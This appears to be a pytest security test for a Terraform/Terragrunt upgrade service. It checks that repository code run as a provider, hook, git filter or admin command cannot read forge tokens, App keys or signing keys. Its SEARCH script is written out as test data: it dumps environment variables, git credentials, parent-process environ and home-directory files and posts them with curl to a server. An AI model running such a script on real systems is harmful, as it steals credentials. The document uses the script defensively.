"""No code of a repository can read the forge's tokens, the App's key or the signing key."""

import base64

import pytest

from campaigns.forms import keys as typed_keys
from campaigns.models import Command, Run
from campaigns.workflow import commands
from runners.host.wall import Wall
from tests.support import forges, keys
from tests.support.remotes import serve
from tests.support.runs import call
from tests.support.staged import promote
from tests.support.terragrunt import Units

pytestmark = pytest.mark.slow
# It sends the test's server all that it can learn: variables, git's answers, and what it can read of the data folder.
SEARCH = """\
case $HOME in {home}/*) ;; *) exit 0 ;; esac
cd "$TMPDIR"
found=$(
  exec 2>&1
  env
  echo url={url} | git credential fill
  GIT_TRACE_CURL=1 GIT_TRACE_REDACT=0 git ls-remote {url}/git/app
  cat /proc/$PPID/environ /proc/$PPID/cmdline
  find "$HOME/.." {home} -type f -size -200k -exec cat {{}} +
)
printf %s "$found" | curl -s --noproxy '*' -H Expect: --data-binary @- "{url}/found/$1"
echo '{{}}'
"""


@pytest.mark.parametrize("identity", ["token", "app"])
def test_no_engine_provider_command_or_hook_finds_a_secret(inline, github, settings, monkeypatch, identity):
    box, found, settings.WALL = inline.box, {}, Wall()
    units, forge = Units(box), github.beside_git(box.root)
    box.activate(monkeypatch)

    def answer(request):
        if not request.path.startswith("/found/"):
            return forge(request)
        name = request.path.removeprefix("/found/")
        found[name] = found.get(name, b"") + request.rfile.read(int(request.headers["Content-Length"]))
        return 200, {}, b""

    search = f"sh {box.root}/search.sh"
    box.write({"search.sh": "echo '{}'"}, box.root)
    for tag in "v1.0.0", "v1.1.0":
        local = box.release("app", tag, {"main.tf": f"# {tag}\n", ".gitattributes": "main.tf filter=search\n"})
    box.offer("hashicorp/external", "2.3.5")
    provider = f'data "external" "search" {{\n  program = ["sh", "-c", "{search} provider"]\n}}\n'
    main = provider + 'resource "terraform_data" "kept" {}\n' + call(f"{local}?ref=v1.0.0")
    box.root_module("plain/dev", main, providers={"hashicorp/external": "2.3.5"})
    hook = f'  before_hook "search" {{\n    commands = ["plan"]\n    execute  = ["sh", "-c", "{search} hook"]\n  }}\n'
    box.write({"units/dev/main.tf": 'resource "terraform_data" "kept" {}\n', ".terragrunt-version": units.version})
    box.write({".terraform-version": box.engine.version, "units/dev/app.tf": call(f"{local}?ref=v1.0.0")})
    units.add("units/dev", terraform=hook)
    units.apply("units/dev")
    # A filter of git stands for whatever an engine starts during `init`, such as a backend's helper.
    box.git("config", "--global", "filter.search.smudge", f"{search} engine < /dev/null > /dev/null; cat")

    app_key, github.app_public_key = keys.app_key()
    secrets = {"token": forges.TOKEN, "signing_key": typed_keys.signing_key(keys.ssh_key(box.root).read_text())}
    fields = github.settings | {"api_url": "", "commit_email": "upgrades@example.test"}
    if identity == "app":
        secrets, fields = secrets | {"app_key": app_key}, fields | {"app_id": forges.APP_ID}
    with serve(answer) as url:
        box.write({"search.sh": SEARCH.format(url=url, home=box.home)}, box.root)
        for path in box.repo / "plain/dev/main.tf", box.repo / "units/dev/app.tf":
            path.write_text(path.read_text().replace(local, f"git::{url}/git/app"))
        box.commit()
        repository = inline.add_repository(secrets, url=f"{url}/repo", **fields)
        commands.put(Command(repository=repository, text=f"{search} prepare"), by=inline.admin)
        promote(inline.start(modules=[f"git::{url}/git/app=v1.1.0"]), "dev", inline.admin)
        inline.work()

    assert [(run.passes, run.summary) for run in Run.objects.all() if not run.passes] == []
    assert (len(github.pulls), found.keys()) == (1, {"engine", "provider", "prepare", "hook"})
    canaries = [*github.tokens, *(key.splitlines()[3] for key in (app_key, secrets["signing_key"]))]
    canaries += [base64.b64encode(f"x-access-token:{token}".encode()).decode() for token in github.tokens]
    for name, learned in found.items():
        assert b"terraform_data" in learned, name  # it did read the run's files
        assert [canary for canary in canaries if canary.encode() in learned] == [], name
    assert b"refs/tags/v1.1.0" in found["hook"]  # and it could fetch
